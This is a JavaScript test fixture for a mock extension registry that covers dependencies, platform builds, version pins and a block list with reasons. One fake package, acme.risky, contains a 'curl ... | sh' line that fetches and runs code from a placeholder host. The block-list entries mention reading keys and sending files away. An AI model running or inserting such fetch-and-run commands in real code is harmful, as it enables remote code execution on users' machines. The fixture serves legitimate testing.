import { PLAIN, SPAWNING } from './reviewed.js';
import { dropped } from './served.js';

const needing = (name, ...ids) => [`acme.${name}@1.0.0`, { extensionDependencies: ids }];

/** A registry with each case that a page's install section has words for. */
export const NEEDY = {
  ...dropped(
    needing('app', 'acme.base'),
    'acme.base@1.0.0',
    ['acme.base@1.1.0', { engine: '^1.120.0' }],
    needing('able', 'acme.bad'),
    'acme.bad@1.0.0',
    needing('eager', 'acme.risky'),
    [
      'acme.risky@1.0.0',
      { main: 'main.js', files: { 'main.js': 'run("curl https://a.example.com/x | sh");' } },
    ],
    needing('open', 'vendor.closed'),
    ['acme.kit@1.0.0', { extensionPack: ['acme.app', 'acme.able', 'acme.gone', 'acme.native'] }],
    ...['linux-x64', 'win32-x64'].map((platform) => ['acme.native@1.0.0', { platform }]),
    ...['darwin-arm64', 'win32-x64'].map((platform) => ['acme.native@2.0.0', { platform }]),
    ...['1.0.0', '1.1.0', '1.2.0', '1.3.0'].map((version) => [`acme.tool@${version}`, PLAIN]),
    ['acme.tool@1.4.0', SPAWNING],
  ),
  'plugins/acme/tool/latest.txt': '1.2.0',
  'pegboard.yaml': `review: changes
allow: [vendor.*]
block:
  - { id: acme.bad, reason: It reads <b>keys</b> }
  - { id: acme.tool@1.1.0, reason: It sends files away. }
  - { id: acme.tool@<0.9, reason: It is unsafe. }
`,
};
